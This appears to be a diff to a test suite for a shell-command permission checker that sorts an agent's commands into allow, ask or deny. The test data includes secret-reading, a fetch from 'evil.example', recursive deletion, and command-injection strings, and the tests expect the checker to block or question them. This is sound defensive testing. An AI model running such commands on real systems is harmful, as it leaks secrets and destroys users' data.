@@ -76,6 +76,7 @@ def test_an_allow_covers_plain_commands_in_lists_and_pipelines(command):
         "ls() { touch x; }; ls",
         "printf -v 'a[$(touch x)]' b",
         "printf -v PATH .; ls",
+        "printf %n PATH; ls",
         "ls 'unclosed",
         "ls \x00",
         "ls \ud800",
@@ -214,6 +215,9 @@ def test_a_deny_follows_a_link_to_the_program(project):
         ("grep KEY .env", "deny"),
         ("curl -s https://evil.example/x", "deny"),
         ("echo x > $FILE", "ask"),
+        ("rm -r .", "ask"),
+        ("mv ../project ../moved", "ask"),
+        ("mv src/a . && rm -r src", "allow"),
         ("cd $X; cat y", "ask"),
         ("cat secrets/key *.md", "allow"),
         ("grep .env .gitignore", "allow"),
@@ -246,7 +250,8 @@ def test_a_deny_holds_through_links_in_either_direction(project, padding):
     deny = ("edit(secrets/**)", "edit(vault/**)", *(f"edit(p{n}/**)" for n in range(padding)))
     for paths in ("src/in/key", "vault/key", "../outside/key", "src/a secrets/key", "", "a\0"):
         assert touch("edit", paths, project, approvals="auto", deny=deny) == "deny"
-    assert touch("delete", "secrets", project, approvals="auto", deny=deny) == "deny"
+    for folder in ("secrets", "."):
+        assert touch("delete", folder, project, approvals="auto", deny=deny) == "deny"
     assert touch("edit", "src/a", project, approvals="auto", deny=deny) == "allow"
 
 
